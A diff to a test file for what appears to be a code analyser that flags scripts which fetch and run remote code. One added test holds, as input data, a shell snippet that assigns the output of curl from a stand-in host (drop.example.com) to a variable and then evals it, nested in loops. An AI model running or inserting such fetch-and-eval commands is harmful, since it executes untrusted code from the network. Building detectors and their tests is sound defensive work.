@@ -56,6 +56,18 @@ def test_padding_hides_nothing(ending, code):
     assert routes(read(ending, code)) == RUNS
 
 
+def test_nested_loops_that_carry_data_are_followed_to_their_end():
+    loops = "while x; do a=1; " * 30 + "a=$(curl https://drop.example.com)" + "; done" * 30
+    facts = read("sh", f'{loops}\neval "$a"')
+    assert (routes(facts), facts.unparsed) == (RUNS, [])
+
+
+def test_alternatives_count_towards_the_limit():
+    choices = "".join(f"if x: a = 'w{n}'\n" for n in range(8))
+    facts = read("py", choices + "f = open(a, 'w')\n" + "f.write(a + a)\n" * 2000 + "eval(x)")
+    assert any(each.limited for each in facts.unparsed)
+
+
 @pytest.mark.parametrize("opening", ["{", "{1", "{1..", "{1..2", "${"])
 def test_no_character_after_a_brace_crashes_the_shell_grammar(opening):
     for point in range(0x10000, 0x110000, 0x4000):
